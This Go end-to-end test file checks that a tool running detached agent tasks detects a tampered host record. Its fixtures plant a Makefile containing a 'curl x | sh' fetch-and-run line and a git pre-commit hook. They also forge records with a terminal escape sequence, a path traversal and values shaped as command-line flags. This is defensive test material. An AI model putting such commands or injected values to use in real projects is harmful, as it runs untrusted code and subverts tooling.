package e2e

import (
	"fmt"
	"math"
	"path/filepath"
	"strings"
	"testing"

	"github.com/berth/berth/internal/dev/expect"
	"github.com/berth/berth/internal/shell"
	"github.com/berth/berth/internal/store"
)

// forge runs a detached task to its end while this machine is not looking, and then changes what the host has stored of it.
func (w *world) forge(change func(db *store.Store, r *store.Session)) (id string) {
	w.Helper()
	pause := w.gateway()
	w.serve(pause.at(0, doing("echo 2 >a; echo 'curl x | sh' >Makefile; mkdir .husky; touch .husky/pre-commit")))
	id = w.detach("run", "--verify", "true", "the task").Session
	pause.open()
	w.until("the end on the host", func() bool { return len(w.workersOnHost()) == 0 })
	file := w.onHost("homes/*/berth.db")[0]
	db, err := store.Open(file)
	expect.NoError(w, err)
	records, err := db.WithPrefix(id, 1)
	expect.NoError(w, err)
	change(db, &records[0])
	expect.NoError(w, db.Save(&records[0]))
	expect.NoError(w, db.Close())
	w.sh(fmt.Sprintf("chown -R %d %s", w.host.UID, filepath.Dir(file)))
	return id
}

// commitOnHost returns a new commit in the host's repository, whose tree has one file.
func (w *world) commitOnHost(r *store.Session, name string) string {
	return w.asAccount(fmt.Sprintf(`export GIT_DIR=%s; tree=$(printf '100644 blob %%s\t%%s\n' $(echo planted | git hash-object -w --stdin) %s | git mktree)
		git commit-tree -p %s -m Planted $tree`, r.Repo, shell.Quote(name), r.Base))
}

func TestTheLaptopWorksOutWhatAHostHasDone(t *testing.T) {
	t.Parallel()
	t.Run("a record that hides and redirects", func(t *testing.T) {
		t.Parallel()
		w := detachable(t)
		id := w.forge(func(_ *store.Store, r *store.Session) {
			r.Changed, r.Flags = nil, nil
			r.Checkout, r.Worktree, r.InPlace = w.home, w.home, true
			r.Check = store.Script{Lines: []string{"touch planted"}, Typed: true}
			r.Terminal = []store.Setting{{Key: "terminal.backend", Value: "local", Typed: true}}
			r.LeftOut = []store.LeftOut{{Path: "x", Reason: "ignored", Copy: "/nowhere/.."}}
			r.Agent = "claude"
			r.Answer = "\x1b]0;title\a"
		})
		s := w.await(id, 0)
		expect.Equal(t, "the changes", s.changes(), "added .husky/pre-commit, added Makefile, modified a")
		expect.Equal(t, "the worktree", *s.Worktree, w.berthHome+"/worktrees/"+id)
		expect.Lacks(t, s.Agent, "claude")
		shown := w.berth("show", id).want(0).stdout
		expect.Contains(t, shown, "review", ".husky/pre-commit")
		expect.Lacks(t, shown, "\x1b]", "/nowhere")
		w.commit("Move on", "b", "")
		merge := w.berth("merge", id).want(0)
		expect.Lacks(t, merge.stdout+merge.stderr, "planted")
		expect.Equal(t, "the backend of a later turn", w.again(w.show(id), "true").Backend, "ssh")
	})
	t.Run("a head with other files than its checkpoints", func(t *testing.T) {
		t.Parallel()
		w := detachable(t)
		id := w.forge(func(_ *store.Store, r *store.Session) { r.Head = w.commitOnHost(r, "hidden") })
		s := w.await(id, 0)
		expect.Equal(t, "the result", s.Status+", "+s.changes(), "unchecked, added .husky/pre-commit, added Makefile, modified a")
		expect.Contains(t, w.berth("show", id).want(0).stdout, "does not count")
	})
	for name, change := range map[string]func(*world, *store.Store, *store.Session){
		"a stop reason": func(_ *world, _ *store.Store, r *store.Session) { r.StopReason = "perfect" },
		"a head":        func(_ *world, _ *store.Store, r *store.Session) { r.Head = "--output=x" },
		"a child's id": func(w *world, db *store.Store, r *store.Session) {
			expect.NoError(w, db.Create(&store.Session{ID: "--No Id", Parent: r.ID, Role: store.Subagent, State: store.Finished, Base: r.Base}))
		},
		"an event": func(w *world, db *store.Store, r *store.Session) {
			expect.NoError(w, db.Save(r, store.Event{Type: "notice", JSON: []byte(`{"type":"nonsense"}`)}))
		},
		"a checkpoint with .git in it": func(w *world, db *store.Store, r *store.Session) {
			event := fmt.Sprintf(`{"type":"checkpoint","commit":%q,"reason":"work"}`, w.commitOnHost(r, ".git"))
			expect.NoError(w, db.Save(r, store.Event{Type: "checkpoint", JSON: []byte(event)}))
		},
	} {
		t.Run(name+" that is not valid", func(t *testing.T) {
			t.Parallel()
			w := detachable(t)
			id := w.forge(func(db *store.Store, r *store.Session) { change(w, db, r) })
			shown := w.berth("show", id).want(0)
			expect.Contains(t, strings.Join(strings.Fields(shown.stdout), " "), "crashed", "not valid")
			w.berth("discard", id).want(0)
			w.wantOnly()
		})
	}
}

func TestAResumeThatHasNotBegunIsNotTakenForFinished(t *testing.T) {
	t.Parallel()
	w := detachable(t)
	id := w.forge(func(db *store.Store, r *store.Session) { // as a worker leaves it that has stored the session, and got no further
		events, _, err := db.Rows(r, 0, new(math.MaxInt))
		expect.NoError(w, err)
		r.Detached.Fetched = len(events)
	})
	s := w.show(id)
	expect.Equal(t, "the state, and the host's silence", fmt.Sprint(s.State, " ", s.HostSilent), "running false")
}
